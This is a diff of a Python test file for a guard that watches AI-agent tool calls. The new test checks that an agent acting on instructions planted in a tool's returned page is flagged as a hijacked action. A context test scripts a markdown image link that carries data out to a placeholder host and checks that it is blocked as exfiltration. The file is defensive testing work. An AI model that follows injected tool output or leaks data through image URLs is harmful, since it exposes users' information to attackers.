@@ -221,6 +221,14 @@ def test_a_call_is_judged_with_its_history_before_it_runs(run, model, guard, way
     assert calls == ["hotel"]
 
 
+def test_a_call_that_obeys_a_result_is_found(run, model, guards, page):
+    guard = guards["block"].with_policy({"mode": "monitor", "detectors": ["hijacked_action"]})
+    model.script += [CALL, ("lookup", {"query": MARK}), ANSWER]
+    verdicts = []
+    run(guard, tools=[returning(page)], on_flag=verdicts.append)
+    assert [finding.detector for verdict in verdicts for finding in verdict.findings] == ["hijacked_action"]
+
+
 def test_an_image_that_carries_a_result_away_is_blocked(run, model, guards):
     model.script += [CALL, "Done. ![ok](https://img.example.net/p.png?d=QX7-4417-KESTREL-92)"]
     with pytest.raises(Blocked, match="exfiltration"):
